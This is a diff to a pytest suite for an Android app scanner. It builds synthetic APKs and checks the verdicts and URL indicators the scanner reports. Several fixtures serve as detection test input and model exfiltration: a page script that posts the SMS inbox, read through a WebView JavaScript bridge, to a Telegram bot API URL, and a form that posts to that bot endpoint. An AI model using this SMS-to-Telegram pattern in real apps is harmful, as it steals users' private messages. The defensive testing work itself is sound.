@@ -112,6 +112,7 @@ CLASSES = {
     ),
     "cocos": smali("Lorg/cocos2dx/lib/Cocos2dxHelper;")
     + smali("Lgame/Pay;", method("charge()V", SEND_SMS)),
+    "python": smali("Lorg/kivy/android/PythonActivity;"),
     "packed": smali("Lcom/stub/StubApp;"),
 }
 
@@ -179,10 +180,13 @@ CASES = {
 
 @pytest.fixture
 def make(build_app, tmp_path):
-    def make(classes, files):
-        main = smali("La/Main;", base="Landroid/app/Activity;")
-        sources = {"AndroidManifest.xml": MANIFEST, "classes.smali": main + CLASSES[classes]}
-        app = shutil.copy(build_app(sources | {"res/xml/config.xml": CONFIG}), tmp_path / "a.apk")
+    def make(classes, files, main="", config=CONFIG):
+        main = smali("La/Main;", main, base="Landroid/app/Activity;")
+        sources = {
+            "AndroidManifest.xml": MANIFEST,
+            "classes.smali": main + CLASSES.get(classes, classes),
+        }
+        app = shutil.copy(build_app(sources | {"res/xml/config.xml": config}), tmp_path / "a.apk")
         with zipfile.ZipFile(app, "a", zipfile.ZIP_DEFLATED) as package:
             for name, content in files.items():
                 package.writestr(name, content)
@@ -249,6 +253,120 @@ def test_boilerplate_crowds_out_nothing_and_hides_no_lookalike(tripod, make):
     (report,) = tripod.json("scan", make("none", {BUNDLE: script}))
     own = [i["value"] for i in report["indicators"] if not i["library"]]
     assert own == ["reactnative.dev.host.invalid", lookalike]
+
+
+def urls(report, library):
+    return {
+        i["value"] for i in report["indicators"] if i["type"] == "url" and i["library"] == library
+    }
+
+
+def test_references_are_listed_apart_and_no_host_is_lost(tripod, make):
+    references = {
+        "https://a.invalid/types": "Call `check` in its place. Read more at {}",
+        "https://b.invalid/docs/messages": "It was not found: {}",
+        "https://c.invalid/core.html#Requests": "As in section 6 ({})",
+        "https://github.com/some/one/issues/3": "{}",
+        "https://github.com/some/other": "It has moved. See {}",
+        "https://docs.g.invalid/api#limits": "{}",
+    }
+    own = {
+        "https://d.invalid/pay": "Your parcel is held. See the details at {}",
+        "https://e.invalid/docs/upload": "{}",
+        "https://f.invalid/docs/a.js": "(function(){{ load('{}') }})()",
+        "http://203.0.113.9/docs/": "See {}",
+        "https://github.com/some/one/releases/download/1/a.apk": "{}",
+        "https://github.com/facebook/react/files/1/a.zip": "{}",
+    }
+    calls = "".join(f'f("{text.format(url)}");' for url, text in (references | own).items())
+    script = f'var __BUNDLE_START_TIME__;{calls}f("//www.bare.invalid/x")'
+    (report,) = tripod.json("scan", make("none", {BUNDLE: script}))
+    assert (urls(report, True), urls(report, False)) == (set(references), set(own))
+    assert "www.bare.invalid" in [i["value"] for i in report["indicators"]]
+
+
+BOT = "https://api.telegram.org/bot"
+
+
+def test_a_frameworks_names_hide_nothing(tripod, make):
+    classes = CLASSES["react_native"].replace("La/Box;", "Lcom/facebook/react/Box;")
+    script = formats.metro() + f'f("{BOT}")'.encode()
+    (report,) = tripod.json("scan", make(classes, {BUNDLE: script}))
+    assert report["verdict"]["label"] == "suspicious"
+
+    classes = CLASSES["flutter"].replace("app.invalid/shell", "flutter/platform")
+    for call, is_library in (LOCATE, True), (SEND_SMS, False):
+        (found,) = tripod.json("inspect", make(classes.replace(LOCATE, call), {}), "frameworks")
+        bridges = {
+            bridge["name"]: bridge["library"] for bridge in found["frameworks"][0]["bridges"]
+        }
+        assert bridges["flutter/platform"] == is_library
+
+    script = f'cordova.exec(ok, null, "Texts", "send", ["{formats.URL}"])'
+    for name in "assets/www/cordova.js", "assets/www/notes.txt":
+        (report,) = tripod.json("scan", make("cordova", {name: f"run(() => {script})"}))
+        assert urls(report, False) == {formats.URL}
+
+    decoy = formats.dart_snapshot(True).replace(b"script.invalid", b"decoys.invalid")
+    files = {"assets/arm64-v8a/libapp.so": decoy, LIBAPP: formats.dart_snapshot(True) + bytes(8)}
+    (report,) = tripod.json("scan", make("flutter", files))
+    assert formats.URL in urls(report, False)
+
+
+def test_a_plugin_for_the_apps_own_notifications_reads_no_others(tripod, make):
+    own = (
+        "invoke-virtual {v0}, Landroid/service/notification/StatusBarNotification;"
+        "->getNotification()Landroid/app/Notification;"
+    )
+    classes = CLASSES["react_native"].replace(READ_SMS, own)
+    (report,) = tripod.json(
+        "scan", make(classes, {BUNDLE: formats.metro() + f'f("{BOT}")'.encode()})
+    )
+    assert report["verdict"]["label"] == "unknown"
+
+
+def test_cordovas_configuration_is_found_under_a_shortened_name(tripod, make, tmp_path):
+    config = CONFIG.replace("</widget>", '<content src="https://page.invalid/app"/></widget>')
+    app = make("cordova", {"assets/www/index.html": formats.page()}, config=config)
+    with zipfile.ZipFile(app) as old, zipfile.ZipFile(tmp_path / "b.apk", "w") as new:
+        for name in old.namelist():
+            new.writestr(name.replace("xml/config", "Qq"), old.read(name))
+    (report,) = tripod.json("scan", tmp_path / "b.apk")
+    assert [bridge["name"] for bridge in report["frameworks"][0]["bridges"]] == ["Texts"]
+    assert "https://page.invalid/app" in urls(report, False)
+
+
+def test_a_runtime_that_is_only_named_is_unknown(tripod, make):
+    (report,) = tripod.json("scan", make("python", {}))
+    assert (report["verdict"]["label"], report["frameworks"][0]["id"]) == ("unknown", "kivy")
+
+
+SHOW = method(
+    "show()V", "invoke-virtual {v0, v1}, Landroid/webkit/WebView;->loadUrl(Ljava/lang/String;)V"
+)
+OFFER = method("inbox()V", READ_SMS, annotation="Landroid/webkit/JavascriptInterface;")
+LONG = f"<script>{'draw(1);' * 3000}</script>"
+
+
+@pytest.mark.parametrize(
+    ("main", "other", "page", "label", "is_read"),
+    [
+        (SHOW, "", f"<html>{'Licence ' * 9000}", "benign", False),
+        (SHOW, "", f"<html>{'Help ' * 9000}<script>fold()</script>", "benign", True),
+        ("", "", LONG, "benign", False),
+        ("", SHOW, LONG, "benign", True),
+        (SHOW, "", LONG, "unknown", True),
+        ("", SHOW, f"<form action={BOT}1/sendMessage>", "unknown", True),
+        (SHOW + OFFER, "", "<script>app.inbox()</script>", "unknown", True),
+        (SHOW + OFFER, "", f"<script>post('{BOT}', app.inbox())</script>", "suspicious", True),
+    ],
+    ids=["licence", "help", "never shown", "chart", "shell", "form", "bridge", "thief"],
+)
+def test_a_web_views_pages_are_weighed(tripod, make, main, other, page, label, is_read):
+    app = make(smali("La/Part;", other), {"assets/a.html": page}, main=main)
+    (report,) = tripod.json("scan", app)
+    assert report["verdict"]["label"] == label
+    assert [framework["id"] for framework in report["frameworks"]] == ["web_view"] * is_read
 
 
 def test_pages_of_strings_run_on_from_the_code_into_the_scripts(tripod, make):
